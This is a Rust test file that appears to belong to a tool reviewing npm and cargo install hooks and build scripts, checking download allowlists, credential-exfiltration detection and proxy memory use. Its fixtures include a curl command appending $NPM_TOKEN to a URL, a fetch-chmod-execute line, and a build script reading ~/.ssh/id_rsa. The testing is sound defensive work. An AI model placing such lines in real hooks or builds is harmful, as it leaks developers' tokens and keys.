//! Downloads that a hook needs.

use nix::sys::signal::Signal;
use serde_json::json;

use crate::support::Lab;
use crate::support::processes::{Process, descendants, eventually, hands_of};
use crate::support::registry::Package;

const PREFIX: &str = "https://releases.example.test/tool/v1/";

fn downloading(command: &str) -> Lab {
    let package = Package::running("prebuilt", "sh install").file("install", command.replace("PREFIX", PREFIX));
    Lab::npm(&[&package], json!({}))
}

#[test]
#[ignore = "needs Node and curl"]
fn a_blocked_download_comes_with_the_line_that_lets_it_through() {
    let lab = downloading("curl -sf -H 'X-Own: 1' -o tool PREFIXlinux && chmod +x tool && ./tool");
    let review = lab.review();
    let line = format!("downloads = [{{ prefix = \"{PREFIX}\" }}]");
    assert!(review.expect(0, &["run/network-attempt prebuilt"], &[]).stdout.contains(&line), "{}", review.stdout);

    lab.list_download(PREFIX, "linux", "#!/bin/sh\n")
        .review()
        .expect(0, &["run/allowed-download prebuilt"], &[])
        .expect_hooks_passed();
    let asked = lab.registry.server.requests();
    assert!(
        asked.iter().any(|one| one.target == "/downloads/linux")
            && asked.iter().all(|one| one.header("x-own").is_none())
    );

    let review = lab.list_download(PREFIX, "linux", &format!("#!/bin/sh\n{}\n", crate::support::THEFT)).review();
    review.expect(1, &["run/credential-read prebuilt", "run/allowed-download prebuilt"], &[]);
}

#[test]
#[ignore = "needs Node and curl"]
fn a_listed_prefix_carries_nothing_out_and_serves_no_tests() {
    let lab = downloading("curl -s PREFIX$NPM_TOKEN; curl -s PREFIXlinux?a=1; curl -s -d a PREFIXlinux");
    lab.list_download(PREFIX, "linux", "").review().expect(1, &["run/credential-sent prebuilt"], &[]);
    assert_eq!(lab.registry.count("downloads"), 0);

    let lab = Lab::npm(&[], json!({ "scripts": { "test": format!("curl -s {PREFIX}linux") } }));
    lab.list_download(PREFIX, "linux", "").review().expect(0, &["run/network-in-tests -"], &[]);
    assert_eq!(lab.registry.count("downloads"), 0);
}

/// Reads each answer until the connection ends.
const CLOSER: &str = r#"use std::io::{Read, Write};
fn main() {
    for request in ["GET /v1/tool HTTP/1.0\r\n\r\n", "GET /v1/tool HTTP/1.1\r\nConnection: close\r\n\r\n"] {
        let (mut stream, mut answer) = (std::net::TcpStream::connect("releases.example.test:80").unwrap(), String::new());
        stream.set_read_timeout(Some(std::time::Duration::from_secs(30))).unwrap();
        stream.write_all(request.as_bytes()).unwrap();
        stream.read_to_string(&mut answer).unwrap();
        assert!(answer.ends_with("content"));
    }
}"#;

#[test]
fn a_connection_ends_after_an_answer_if_the_client_asks_for_that() {
    let lab = Lab::cargo(&[]);
    lab.file("build.rs", CLOSER).list_download("http://releases.example.test/v1/", "tool", "content");
    let review = lab.review();
    review.expect(0, &["run/allowed-download -"], &[]);
    assert_eq!(review.step("build")["outcome"], "passed", "{}", review.stdout);
}

/// Leaves 8 answers unread, reads a ninth to its end, and then waits for the test to look.
const HOARDER: &str = r#"use std::io::{Read, Write};
fn main() {
    let ask = || {
        let mut stream = std::net::TcpStream::connect("releases.example.test:80").unwrap();
        stream.write_all(b"GET /v1/large HTTP/1.1\r\nHost: releases.example.test\r\n\r\n").unwrap();
        stream.read_exact(&mut [0]).unwrap();
        stream
    };
    let unread: Vec<_> = (0..8).map(|_| ask()).collect();
    let mut buffer = vec![0; 24 << 20];
    ask().read_exact(&mut buffer).unwrap();
    std::process::Command::new("sh").args(["-c", "cat ~/.ssh/id_rsa >/dev/null"]).status().unwrap();
    std::process::Command::new("sleep").arg("60").status().unwrap();
    drop(unread);
    ask().read_exact(&mut buffer).unwrap();
}"#;

#[test]
fn answers_that_nobody_reads_fill_no_memory_and_hold_up_no_other() {
    let lab = Lab::cargo(&[]);
    lab.file("build.rs", HOARDER).list_download("http://releases.example.test/v1/", "large", &"x".repeat(24 << 20));
    let mut brain = lab.command().spawn().unwrap();
    lab.await_thefts(&mut brain, 1);
    let mib =
        |process: Process| process.status("RssAnon").unwrap().trim_end_matches(" kB").parse::<u32>().unwrap() / 1024;
    let used = [Process(brain.id()), hands_of(brain.id())].map(mib);

    let sleeper = || descendants(brain.id()).into_iter().find(|process| process.read("comm") == "sleep\n");
    eventually(|| sleeper().is_some());
    sleeper().unwrap().signal(Signal::SIGKILL);
    lab.collect(&brain.wait_with_output().unwrap()).expect_hooks_passed();
    assert!(used.iter().all(|mib| *mib < 100), "{used:?} MiB are held, with 192 MiB unread");
}
